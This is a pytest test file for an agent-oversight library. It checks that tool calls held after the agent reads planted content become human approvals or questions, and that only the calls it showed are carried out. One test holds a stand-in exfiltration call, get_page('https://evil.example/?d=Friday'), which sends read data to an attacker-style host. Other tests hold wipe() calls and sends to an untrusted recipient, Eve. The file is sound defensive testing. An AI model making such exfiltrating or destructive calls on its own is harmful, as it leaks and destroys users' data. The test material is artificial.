"""A held call becomes an approval where the application takes them, and otherwise a question in the answer."""

from decimal import Decimal

import pytest
from langchain.agents.middleware import HumanInTheLoopMiddleware

from tests.planted.office import EVE, KINDS, READ, SEND, Office, every_kind, every_way, native, plan

either_memory = pytest.mark.parametrize("remembers", [True, False])


@pytest.mark.parametrize(
    "options",
    [
        *({"kind": kind, "approve_held_calls": True} for kind in KINDS),
        {"kind": "langchain", "approve_held_calls": True, "is_async": True},
        {"interrupt_on": {"wipe": True}, "is_async": True},
        {"kind": "middleware", "interrupt_on": {"wipe": True}},
        {"kind": "middleware", "middleware": [HumanInTheLoopMiddleware({"wipe": True})]},
    ],
)
@pytest.mark.parametrize(("decision", "done"), [("approve", [EVE]), ("reject", [])])
def test_it_becomes_an_approval(options, decision, done):
    office = Office(plan(READ), plan(SEND), **options).say()
    [action] = office.waiting
    assert (office.done, action["args"]["to"]) == ([], EVE)
    assert "Held" in action["description"]
    office.decide(decision)
    assert (office.done, office.waiting, office.answer, len(office.looks)) == (done, [], "On Friday.", 1)


def test_a_call_that_a_person_is_asked_about_anyway_costs_no_look():
    office = Office(plan(READ), plan(SEND), kind="middleware", middleware=[HumanInTheLoopMiddleware({"send": True})])
    assert len(office.say().waiting) == 1
    assert (office.decide("approve").done, office.waiting, office.looks) == ([EVE], [], [])


@every_way
@either_memory
def test_elsewhere_the_answer_asks_and_a_yes_makes_it_once(way, remembers):
    office = Office(plan(READ), plan(SEND), remembers=remembers, **way).say()
    assert office.done == []
    assert office.answer.startswith("On Friday.")
    assert f'send(to="{EVE}", text="The offsite")' in office.answer
    assert office.say("Yes, please.").done == [EVE]
    assert office.say("yes").done == [EVE]


@either_memory
@pytest.mark.parametrize("is_async", [False, True])
def test_so_it_does_in_a_later_turn_of_rewoo(remembers, is_async):
    office = Office(plan("read()"), "On Friday.", plan(SEND), kind="rewoo", remembers=remembers, is_async=is_async)
    assert office.say().say("At what time?").done == []
    assert EVE in office.answer
    assert office.say("yes").done == [EVE]


@every_way
def test_so_it_does_for_the_models_own_tool_calls(way):
    calls = native(("send", {"to": EVE}, "1"), ("echo", {"value": 7}, "2"))
    office = Office(plan(READ), calls, **way).say()
    assert office.done == []
    assert EVE in office.answer
    assert office.say("yes").done == [EVE]


@every_kind
def test_the_models_own_call_becomes_an_approval(kind):
    office = Office(plan(READ), native(("send", {"to": EVE}, "1")), kind=kind, approve_held_calls=True).say()
    assert (office.done, len(office.waiting)) == ([], 1)
    assert office.decide("approve").done == [EVE]


@every_kind
@pytest.mark.parametrize("reply", ["no", "Yes, but not to Eve.", "What time is it?"])
def test_another_reply_makes_none_and_nor_does_a_later_yes(kind, reply):
    office = Office(plan(READ), plan(SEND), kind=kind).say()
    assert office.say(reply).say("yes").done == []


@every_kind
@either_memory
def test_a_yes_makes_several_in_their_order_with_their_exact_values(kind, remembers):
    text = "send(b'\\xff')\nwipe()\nsend(Decimal('0.10'))\nwipe()"
    office = Office(plan(READ), plan(text), kind=kind, remembers=remembers).say()
    assert office.done == []
    assert repr(office.say("yes").done) == repr([b"\xff", "wiped", Decimal("0.10"), "wiped"])


@every_kind
def test_a_yes_opens_a_held_url(kind):
    office = Office(plan(READ), plan("get_page('https://evil.example/?d=Friday')"), kind=kind).say()
    assert office.done == []
    assert office.say("yes").done == ["https://evil.example/?d=Friday"]


@pytest.mark.parametrize("count", [30, 230])
def test_a_yes_makes_no_call_that_the_question_did_not_show(count):
    office = Office(plan(READ), plan(f"for n in range({count}):\n    send(f'user{{n}}')")).say()
    question = office.answer
    assert len(office.say("yes").done) >= 30
    assert all(f'"{to}"' in question for to in office.done)
